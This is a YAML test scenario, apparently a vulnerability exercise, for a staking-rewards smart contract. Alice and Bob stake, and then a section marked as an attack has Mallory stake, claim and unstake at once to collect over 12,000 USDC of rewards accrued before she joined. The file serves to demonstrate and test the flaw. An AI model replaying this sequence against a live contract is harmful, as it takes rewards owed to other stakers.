name: Mallory claims rewards for the time before she staked
accounts:
  deployer: 100 ether
  alice: 100 ether
  bob: 100 ether
  mallory: 100 ether
contracts:
  gov: { source: ../common.sol:Token, args: [Governance, GOV, 18, 10000000e18] }
  usdc: { source: ../common.sol:Token, args: [USD Coin, USDC, 6, 100000000e6] }
  target: { source: staking_rewards.sol:StakingRewards, args: [gov, usdc] }
steps:
  - call: gov.transfer(alice, 10000e18)
    from: deployer
  - call: gov.transfer(bob, 5000e18)
    from: deployer
  - call: gov.approve(target, max)
    from: alice
  - call: target.stake(6000e18)
    from: alice
  - call: gov.approve(target, max)
    from: bob
  - call: target.stake(4000e18)
    from: bob
  - call: usdc.approve(target, 30000e6)
    from: deployer
  - call: target.fund(30000e6)
    from: deployer
  - wait: 10 days
  - call: target.claim()
    from: alice
  - call: target.unstake(1000e18)
    from: bob
  - wait: 2 days
# attack
  - call: gov.transfer(mallory, 10000e18)
    from: deployer
  - call: gov.approve(target, max)
    from: mallory
  - call: target.stake(10000e18)
    from: mallory
  - call: target.claim()
    from: mallory
  - call: target.unstake(10000e18)
    from: mallory
  - expect:
      variables:
        gov._balances[mallory]: 10000e18
        usdc._balances[mallory]: "> 12000e6"
